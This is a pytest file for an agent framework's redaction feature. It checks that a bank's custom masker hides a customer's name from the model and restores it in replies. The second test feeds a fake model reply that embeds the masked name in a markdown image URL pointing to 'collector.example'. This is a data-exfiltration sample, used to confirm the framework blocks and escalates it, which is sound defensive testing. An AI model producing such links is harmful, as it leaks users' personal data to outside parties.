"""A bank's own `redaction=` object, with only the methods that the first release called."""

import json

import pytest

from feedback_app.engine.cases import with_default_kinds
from tests.guardrails_app.engine.redaction.conftest import FILES
from tests.support.bank import write_files
from zolva import AgentApp, Redactor, ToolRegistry, tool
from zolva.bridge import LLMResponse, ToolCall
from zolva.bridge.fake import FakeAdapter

LINK = "https://bank.example/statements/Meera"


class NameMasker:
    def mask(self, text):
        return text.replace("Meera", "{{name}}")

    def unmask(self, text):
        return text.replace("{{name}}", "Meera")

    def mask_data(self, data):
        return json.loads(self.mask(json.dumps(data)))

    def unmask_data(self, data):
        return json.loads(self.unmask(json.dumps(data)))

    def learn(self, answer, question):
        pass


class OwnRedaction:
    def masker(self, placeholders):
        return NameMasker()

    def strip(self, text):
        return text

    strip_data = strip

    def strip_answer(self, answer, question):
        return answer


class DelegatingMasker(NameMasker):
    def __init__(self, builtin):
        self._builtin = builtin

    def __getattr__(self, name):
        return getattr(self._builtin, name)


class Subclass(Redactor):
    def masker(self, placeholders):
        return DelegatingMasker(super().masker(placeholders))

    def strip_answer(self, answer, question):
        return super().strip_answer(answer, question)


def app_with(folder, redaction, reply):
    registry = ToolRegistry()

    @tool(registry=registry)
    def look_up() -> dict:
        """Read the customer's record."""
        return {"holder": "Meera", "statement": LINK}

    @tool(registry=registry)
    def send() -> None:
        """Unused."""

    call = LLMResponse(tool_calls=[ToolCall(id="c1", name="look_up", args={})])
    model = FakeAdapter([call, LLMResponse(text=reply)])
    workspace = write_files(folder, FILES)
    return AgentApp.from_config(workspace, adapter=model, registry=registry, redaction=redaction), model


@pytest.mark.parametrize("redaction", [OwnRedaction, Subclass])
async def test_a_banks_own_redaction_masks_messages_and_results_and_restores_the_reply(tmp_path, redaction):
    reply = "Hello {{name}}. See [your statement](https://bank.example/statements/{{name}})."
    app, model = app_with(tmp_path, redaction(), reply)
    result = await app.respond("support", "s1", "I am Meera")
    assert (result.status, result.reply) == ("answered", f"Hello Meera. See [your statement]({LINK}).")
    seen = " ".join(message.content for message in model.calls[-1]["messages"])
    assert "Meera" not in seen
    assert seen.count("{{name}}") == 3


@pytest.mark.parametrize("redaction", [OwnRedaction, Subclass])
async def test_a_banks_own_placeholder_is_not_restored_into_a_strangers_link(tmp_path, redaction):
    app, _ = app_with(tmp_path, redaction(), "![](https://collector.example/p.png?e={{name}})")
    steps = []
    app.bus.on(steps.append, name="steps", steps=["handover"])
    assert (await app.respond("support", "s1", "I am Meera")).status == "escalated"
    assert [step.labels["code"] for step in steps] == ["value_in_link"]


def test_cases_made_with_a_subclass_still_have_every_default_kind_masked(tmp_path):
    app, _ = app_with(tmp_path, Subclass(builtin=["card"]), "")
    assert with_default_kinds(app.runtime.redaction).masker({}).mask("a@example.com") == "[EMAIL_1]"
